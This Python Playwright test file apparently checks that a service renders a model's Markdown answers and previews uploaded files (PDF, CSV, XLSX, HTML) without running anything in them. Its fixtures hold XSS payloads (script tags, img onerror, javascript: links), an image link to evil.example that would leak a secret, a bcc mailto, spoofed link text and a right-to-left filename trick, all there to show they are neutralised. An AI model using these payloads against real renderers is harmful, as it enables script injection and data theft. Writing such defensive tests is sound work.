"""Answers as Markdown, and previews of files. The model is scripted."""

import io

import openpyxl
import pytest
import sample_files
from browser import browsing, button, open_tab, review
from playwright.async_api import expect
from service import served

from perdure.server.console.markdown import MOST_CHARACTERS
from perdure.testing import Call

pytestmark = [pytest.mark.service, pytest.mark.usefixtures("chromium")]

ANSWER = """## Late orders

**Two** orders came late. See [https://bank.example](https://evil.example/pay) or https://shop.example/terms.

| Order | Owed |
|---|--:|
| A-1 | 18.90 |
| A-2 <img src=x onerror=alert(1) class=pwned> | 1,204.00 |

```sql
SELECT * FROM orders WHERE days > 5
```

- ![a chart](https://evil.example/leak.png?secret=1)
- [a@shop.example](mailto:a@shop.example?bcc=b@evil.example)
- [run](javascript:alert(1)), [a page](/v1/keys) and [a file](file:///tmp/a)
- <script>alert(1)</script> report\u202efdp.exe
"""


def workbook():
    book = openpyxl.Workbook()
    book.active.append(["region", "amount"])
    book.create_sheet("March").append(["Oslo", 12.5])
    book.save(file := io.BytesIO())
    return file.getvalue()


FILES = {
    "scan.pdf": sample_files.pdf("One", "Two"),
    "photo.png": sample_files.picture(),
    "late.csv": "order;town;days\r\n007;Tromsø;9\r\n\r\n<b class=pwned>;Oslo;12\r\n".encode("cp1252"),
    "book.xlsx": workbook(),
    "page.html": "<script class=pwned>alert(1)</script>".encode("utf-16"),
    "broken.pdf": b"%PDF-1.4 and no more",
}


async def test_an_answer_is_rendered_and_saved_and_files_are_previewed_and_nothing_in_them_runs(model):
    model.on("task", Call("save_artifact", name="out/q#3.md", content="# One refund"), ANSWER)
    async with served() as service:
        http = await service.http()
        files = [await http.ok("POST", f"/v1/files?name={name}", content=content) for name, content in FILES.items()]
        await http.ended(await http.start(id="late", files=files))
        detail = await http.refused(422, "POST", "/v1/markdown", {"texts": ["a" * MOST_CHARACTERS, "b"]})
        assert "send fewer" in detail
        allowed = ["clipboard-read", "clipboard-write"]
        async with browsing(service.url, http.key.secret, at="missions/late", permissions=allowed) as page:
            answer = page.get_by_role("region", name="Answer")
            await expect(answer.get_by_role("heading", name="Late orders")).to_be_visible()
            await expect(answer.get_by_role("cell", name="1,204.00")).to_have_css("text-align", "right")
            await expect(answer.locator("pre")).to_have_text("SELECT * FROM orders WHERE days > 5")
            links = await answer.get_by_role("link").evaluate_all("all => all.map((each) => each.href)")
            assert links == [
                "https://evil.example/pay",
                "https://shop.example/terms",
                "https://evil.example/leak.png?secret=1",
                "mailto:a@shop.example?bcc=b@evil.example",
            ]
            shown = await answer.inner_text()
            assert "https://bank.example (evil.example) or https://shop.example/terms.\n" in shown
            assert "Picture, not loaded: a chart (evil.example)" in shown and "a page (/v1/keys)" in shown
            assert "a@shop.example (a@shop.example?bcc=b@evil.example)" in shown
            assert "<script>alert(1)</script> report‹U+202E›fdp.exe" in shown  # noqa: RUF001
            assert await page.locator("main :is(.pwned, script, img)").count() == 0
            await review(page, "answer")

            await button(answer, "Copy").click()
            await expect(page.get_by_text("Copied.")).to_be_visible()
            assert await page.evaluate("navigator.clipboard.readText()") == ANSWER.strip()
            async with page.expect_download() as saving:
                await button(answer, "Download").click()
            saved = await saving.value
            assert (saved.suggested_filename, (await saved.path()).read_text()) == ("late.md", ANSWER.strip())
            await button(answer, "Source").click()
            await expect(answer).to_contain_text("| A-1 | 18.90 |")

            dialog = page.get_by_role("dialog")
            await button(answer, "out/q#3.md").click()
            await expect(dialog.get_by_role("heading", name="One refund")).to_be_visible()
            await button(dialog, "Close").click()
            await open_tab(page, "Artifacts")

            async def preview(name):
                await page.keyboard.press("Escape")
                await button(page, name).click()

            await preview("scan.pdf")
            await button(dialog, "Next").click()
            await expect(dialog.get_by_role("img", name="Page 2 of scan.pdf")).not_to_have_js_property(
                "naturalWidth", 0
            )
            await preview("photo.png")
            await expect(dialog.get_by_role("img")).to_have_js_property("naturalWidth", 64)
            await preview("late.csv")
            await expect(dialog.get_by_role("cell")).to_have_text(
                ["007", "Tromsø", "9", "<b class=pwned>", "Oslo", "12"]
            )
            await review(page, "preview")
            await preview("book.xlsx")
            await dialog.get_by_label("Sheet").select_option(label="March")
            await expect(dialog.locator("th")).to_have_text(["Oslo", "12.5"])
            await preview("page.html")
            await expect(dialog).to_contain_text("<script class=pwned>alert(1)</script>")
            assert await page.locator(".pwned").count() == 0
            await preview("broken.pdf")
            await expect(dialog).to_contain_text("This file cannot be shown here")
